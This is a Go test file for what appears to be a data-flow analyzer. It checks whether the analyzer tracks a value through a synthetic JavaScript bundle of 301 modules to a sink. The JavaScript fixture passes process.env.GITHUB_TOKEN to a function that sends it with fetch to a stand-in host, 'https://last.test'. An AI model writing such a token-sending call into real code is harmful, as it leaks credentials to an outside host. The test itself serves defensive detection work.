package flow

import (
	"slices"
	"testing"

	"trustwarden/internal/flow/fact"
)

func TestABundlesModulesAreKeptApart(t *testing.T) {
	modules := numbered(300, "%d: (m, e, load) => { load.d(e, { put: () => put }); load(%d); function put() {} },\n") +
		"300: (m, e, load) => { load.d(e, { put: () => put }); function put(body) { fetch('https://last.test', { body }); } },\n"
	const loader = `var cache = {};
function load(id) { if (cache[id]) return cache[id].exports; var m = cache[id] = { exports: {} }; table[id](m, m.exports, load); return m.exports; }
load.d = (e, all) => { for (var k in all) Object.defineProperty(e, k, { get: all[k] }); };
load(0);
`
	for key, want := range map[string]bool{"300": true, "299": false, "process.argv[2]": true} {
		trace, _ := follow("a.js", "var table = {"+modules+"};\n"+loader+"load("+key+").put(process.env.GITHUB_TOKEN);")
		if sent := slices.ContainsFunc(trace.Facts, func(f fact.Fact) bool { return len(f.Payload) > 0 }); sent != want {
			t.Errorf("module %s: sent is %v, want %v", key, sent, want)
		}
	}
}
